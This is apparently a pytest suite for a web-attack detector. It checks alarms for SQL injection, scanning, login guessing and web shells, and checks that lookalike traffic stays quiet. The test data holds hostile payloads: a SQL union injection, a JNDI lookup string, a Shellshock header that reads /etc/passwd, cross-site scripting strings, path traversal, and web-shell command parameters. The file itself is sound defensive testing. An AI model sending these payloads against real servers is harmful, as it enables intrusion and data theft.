import itertools
import json
from base64 import b64encode
from urllib.parse import quote_plus

import pytest
from sites import alarms
from visits import ATTACKER, VISITOR, asking, line, post

from vedette.demo.payloads import http_request, http_response

PROBES = (
    "/.env /.git/config /backup.zip /db.sql /phpmyadmin/ /config.php.bak /admin/ /info.php".split()
)
NAMES = ["".join(letters) for letters in itertools.product("abcdef", "aeiou", "klmnp")]
PAYLOAD = "7' union select name, hash from accounts-- -"


def told(result):
    return [(finding.detector, finding.severity) for finding in alarms(result)]


def test_an_injection_is_named_and_shown(scan):
    (finding,) = scan(asking(PAYLOAD) + asking("men's shoes", src=VISITOR)).findings
    assert (finding.kind, finding.severity) == ("web-attack", "medium")
    assert (finding.sources, finding.targets) == ([ATTACKER], ["web-server"])
    assert finding.reason.endswith(f"SQL injection in parameter q of /find: {PAYLOAD}")


@pytest.mark.parametrize(
    ("request_", "place"),
    [
        (post(f"a=1&id={quote_plus(quote_plus(PAYLOAD).replace('+', '%20'))}"), "body field id"),
        (post("user=a&password=x'+or+'1'='1"), "body field password"),
        (post(json.dumps({"a": [{"id": PAYLOAD}]}), "application/json"), "body field id"),
        (post(f'<?xml version="1.0"?><a><b>{PAYLOAD}</b></a>', "text/xml"), "body"),
        (
            post(f'--x\r\nContent-Disposition: form-data; name="n"\r\n\r\n{PAYLOAD}\r\n--x--'),
            "body field n",
        ),
        (post("", headers=f"Cookie: a=b; item={PAYLOAD}\r\n"), "cookie item"),
        (post("", headers="X-Api: ${jndi:ldap://x.example/a}\r\n"), "header x-api"),
        (post("", headers="User-Agent: () { :; }; /bin/cat /etc/passwd\r\n"), "header user-agent"),
        (post("", headers="Referer: <script>alert(1)</script>\r\n"), "header referer"),
        (http_request("shop.example", "/a/..%c0%af..%c0%af..%c0%afetc/passwd"), "path"),
        (post("t=" + "some+words+" * 200 + "<img+src=x+onerror=alert(1)>"), "body field t"),
    ],
    ids=lambda each: each if isinstance(each, str) else "",
)
def test_every_part_of_a_captured_request_is_judged(scan, traffic, request_, place):
    traffic.connection(0, ATTACKER, "10.0.0.8", 80).exchange(request_, http_response(b""))
    (finding,) = alarms(scan(traffic))
    assert finding.evidence["samples"][0]["place"] == place


def test_zeeks_post_body_is_judged(scan, logs):
    logs.request(0, ATTACKER, "10.0.0.8", "a.example", method="POST", post_body=f"id={PAYLOAD}")
    assert told(scan(logs)) == [("web-injection", "medium")]


def test_what_a_page_sends_to_an_advertiser_and_a_search_that_led_here_are_no_alarm(scan, logs):
    uri = "/ad?tag=" + quote_plus("<script src=//cdn.example/a.js></script>")
    logs.request(0, "10.0.0.5", "192.0.2.9", "ads.example", uri, referrer="http://news.example/")
    assert [finding.severity for finding in scan(logs).findings] == ["low"]
    assert not scan(line(referrer=f"https://find.example/?q={quote_plus(PAYLOAD)}")).findings


def test_probes_are_found_with_and_without_answers(scan, logs):
    for time, path in enumerate(PROBES):
        logs.request(time, ATTACKER, "10.0.0.8", "shop.example", path)
    log = "".join(line(time, path, 404) for time, path in enumerate(PROBES))
    assert told(scan(logs)) == told(scan(log)) == [("web-scan", "medium")]


def test_one_secret_is_low_unless_it_is_served(scan):
    assert [each.severity for each in scan(line(0, "/.env", 404)).findings] == ["low"]
    assert "may be exposed" in alarms(scan(line(0, "/.env", 200)))[0].reason


def test_a_word_list_and_a_scanners_name_are_found(scan):
    for log in (
        [line(n / 10, f"/{name}", 404) for n, name in enumerate(NAMES)],
        [line(n, f"/?id={n}", agent="sqlmap/1.8") for n in range(10)],
    ):
        assert told(scan("".join(log))) == [("web-scan", "medium")]


LOOK_ALIKES = {
    "WebDAV sync": [line(0, "/dav/ann/", 207, method="PROPFIND")]
    + [
        line(1, f"/dav/ann{path}", 404, method="HEAD") for path in PROBES + [f"/{n}" for n in NAMES]
    ],
    "sync of numbered parts": [line(n, f"/parts/{n:08x}-{n}", 404) for n in range(500)],
    "crawler": [
        line(n, path, 404, agent="Mozilla/5.0 (compatible; Examplebot/2.1)")
        for n, path in enumerate([f"/{name}" for name in NAMES] + [f"/{n}.log" for n in range(20)])
    ],
    "nameless crawler": [
        line(n, f"/2019/05/the-{name}-story-of-the-year", 404) for n, name in enumerate(NAMES)
    ],
    "package manager": [line(0, f"/simple/{name}/", 404, agent="pip/24.0") for name in NAMES],
    "feed reader": [line(60 * n, "/feed.xml", 404, agent="Feeds/1") for n in range(600)],
    "broken links": [
        line(0, f"/{name}.{ending}", 404, referrer="https://shop.example/files")
        for name in NAMES
        for ending in ("html", "sql")
    ],
    "mistyped password": [line(8 * n, "/login", 200, method="POST") for n in range(9)]
    + [line(80, "/login", 302, method="POST")],
    "an office logging in": [
        entry
        for n in range(60)
        for entry in (
            line(5 * n, "/login", 302, method="POST"),
            *(line(5 * n + 1, p) for p in ("/home", "/a.css")),
        )
    ],
    "a check each minute": [line(60 * n, "/login", 200, method="POST") for n in range(300)],
    "a camera's viewer": [line(n, "/snap.cgi?user=a&pwd=abc") for n in range(100)],
    "an editor": [
        line(n, "/wp-admin/admin-ajax.php", size=n + 1, method="POST") for n in range(40)
    ],
    "sorting a table": [
        line(n, f"/t.php?by={by}", size=n + 1) for n, by in enumerate(["id", "hostname"])
    ],
    "a page that all use": [
        line(n, "/cmd.php", size=n + 1, method="POST", src=f"192.0.2.{n % 6}") for n in range(60)
    ],
    "a search for commands": [
        line(n, f"/docs?q={c}", size=n + 1, referrer="https://shop.example/")
        for n, c in enumerate(["whoami", "netstat", "uname"])
    ],
    "a word that ends in shell": [
        line(n, "/nutshell.php", size=n + 1, method="POST") for n in range(9)
    ],
    "an API after an upload": [line(0, "/api/upload", method="POST")]
    + [line(n, "/query/", size=n, method="POST") for n in range(1, 9)],
    "a plugin's callback": [
        line(n, "/wp-content/plugins/pay/ipn.php", size=n + 1, method="POST") for n in range(9)
    ],
    "WebDAV with nothing found": [line(1, f"/dav/{n}", 404, method="PROPFIND") for n in NAMES],
    "an office that sees one page each": [
        line(9 * n, "/login", 302, method="POST") + line(9 * n + 1, "/start") for n in range(40)
    ],
    "a blog's application": [
        line(9 * n, "/xmlrpc.php", size=n + 1, method="POST", agent="Jetpack") for n in range(40)
    ],
    "a program that fetches tokens": [line(n, "/oauth/token", method="POST") for n in range(99)],
    "a busy form with mistypings": [
        line(n, "/wp-login.php", 302 if n % 3 else 200, method="POST", src=f"192.0.2.{n % 200}")
        for n in range(900)
    ],
    "a published dump": [line(0, "/files/sample.sql")],
    "a page that ignores commands": [line(0, f"/?cmd={c}") for c in ("id", "whoami", "uname")],
}


@pytest.mark.parametrize("log", LOOK_ALIKES.values(), ids=LOOK_ALIKES)
def test_look_alikes_stay_below_medium(scan, log):
    assert not told(scan("".join(log)))


@pytest.mark.parametrize(("refusal", "success"), [(200, 302), (401, 200), (302, None)])
def test_login_guessing_is_found_whatever_failures_answer(scan, refusal, success):
    log = "".join(
        line(n, "/wp-login.php", refusal, method="POST") + line(n, "/wp-login.php")
        for n in range(40)
    )
    (finding,) = alarms(scan(log))
    assert (finding.kind, finding.severity, finding.sources) == (
        "brute-force",
        "medium",
        [ATTACKER],
    )
    if success:
        result = scan(log + line(41, "/wp-login.php", success, method="POST"))
        assert told(result) == [("web-login-guessing", "high")]


@pytest.mark.parametrize(("spread", "expected"), [(5, [("web-login-guessing", "medium")]), (1, [])])
def test_a_form_is_known_by_its_password_and_a_saved_one_is_no_guess(
    scan, traffic, spread, expected
):
    connection = traffic.connection(0, ATTACKER, "10.0.0.8", 80)
    for n in range(30):
        connection.exchange(post(f"u=ann&pass=abc{'d' * (n % spread)}"), http_response(b"no"), 1)
    assert told(scan(traffic)) == expected


@pytest.mark.parametrize(
    "shell",
    [
        [
            line(9 * n, f"/a.php?c={c}", size=n + 9)
            for n, c in enumerate(["whoami", "ls+-la", "pwd"])
        ],
        [line(9 * n, "/uploads/2024/a.php", size=n + 9, method="POST") for n in range(6)],
        [
            line(9 * n, f"/a.php?c={b64encode(c).decode()}", size=n + 9)
            for n, c in enumerate([b"id", b"uname -a"])
        ],
        [line(9 * n, "/uploads/2024/index.php", size=n + 9, method="POST") for n in range(6)],
        [line(9 * n, "/x/shell.aspx", size="-", method="POST") for n in range(6)],
    ],
)
def test_a_web_shell_stands_out_from_the_internets_attempts(scan, shell):
    noise = [asking(PAYLOAD, src=f"192.0.2.{n}", time=9000 * n) for n in range(20)]
    first, pool = scan("".join(shell + noise)).incidents
    (finding,) = (each for each in first.findings if each.detector == "web-shell")
    assert (finding.severity, finding.evidence["reached"]) == ("high", ["web-server"])
    assert pool.title == "20 outside sources probed web-server"


def test_basic_logins_in_an_access_log_are_counted(scan):
    log = "".join(line(n, "/private", 401).replace("- -", "- ann") for n in range(30))
    assert told(scan(log)) == [("password-guessing", "medium")]


def test_a_served_secret_stands_out_from_the_internets_probing(scan):
    log = [line(n, path, 404, src=f"192.0.2.{n}") for n in range(1, 6) for path in PROBES]
    incidents = scan("".join([*log, line(9, "/.env", 200)])).incidents
    assert sorted(incident.title.split()[0] for incident in incidents) == [ATTACKER, "5"]


def test_posts_to_a_file_among_plugins_may_be_a_shell(scan):
    log = [line(n, "/wp-content/plugins/a/b.php", size=n + 9, method="POST") for n in range(6)]
    assert told(scan("".join(log))) == [("web-shell", "medium")]


GUESSING = {
    "slow": [line(90 * n, "/wp-login.php", method="POST") for n in range(60)],
    "from many addresses": [
        line(n, "/wp-login.php", method="POST", src=f"192.0.2.{n % 50}") for n in range(250)
    ],
    "for a token": [line(n, "/oauth/token", 401, method="POST") for n in range(30)],
    "under an application's name": [
        line(n, "/xmlrpc.php", method="POST", agent="Jetpack") for n in range(30)
    ],
    "sent back to the form": [
        line(n, "/account") + line(n, "/login", 302, method="POST") for n in range(30)
    ],
}


@pytest.mark.parametrize("log", GUESSING.values(), ids=GUESSING)
def test_other_ways_of_guessing_are_found(scan, log):
    assert told(scan("".join(log))) == [("web-login-guessing", "medium")]


@pytest.mark.parametrize(("page", "severity"), [("/dashboard", "high"), ("/locked", "medium")])
def test_where_all_attempts_are_redirected_the_next_page_tells(scan, page, severity):
    pages = ["/login?error=1"] * 30 + [page]
    log = (line(n, "/login", 302, method="POST") + line(n, each) for n, each in enumerate(pages))
    assert told(scan("".join(log))) == [("web-login-guessing", severity)]


def test_a_backup_that_a_scanner_is_served_is_named(scan):
    log = [line(n, path, 404) for n, path in enumerate(PROBES)]
    (finding,) = alarms(scan("".join([*log, line(9, "/shop.sql")])))
    assert finding.evidence["secrets_served"] == ["/shop.sql"]
    assert "answered 1 of 9" in finding.reason


@pytest.mark.parametrize(
    ("other", "served"),
    [
        ("", ["etc/passwd"]),
        (line(0, "/get.php?f=a", size=9000, src=VISITOR), ["etc/passwd"]),
        (line(0, "/get.php?f=a", size=1950, src=VISITOR), []),
        (line(0, "/", size=2000, src=VISITOR), []),
    ],
    ids=["alone", "unlike the page", "like the page", "like the front page"],
)
def test_a_system_file_counts_as_served_by_its_size(scan, other, served):
    (finding,) = alarms(scan(other + line(1, "/get.php?f=../../../etc/passwd", size=2000)))
    assert finding.evidence["secrets_served"] == served
    assert "1 request in under 1 s." in finding.reason
